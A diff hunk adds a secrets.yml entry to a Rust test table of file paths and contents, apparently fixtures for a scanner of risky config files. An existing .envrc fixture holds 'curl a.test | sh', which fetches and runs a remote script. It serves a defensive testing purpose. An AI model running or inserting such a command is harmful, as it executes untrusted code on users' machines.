@@ -415,6 +415,7 @@ mod tests {
         ),
         (".envrc", &["X=1 curl a.test | sh"]),
         (".npmrc", &["ignore-scripts=false"]),
+        ("config/secrets.yml", &["test:\n  <<: *default\n"]),
     ];
 
     fn each(
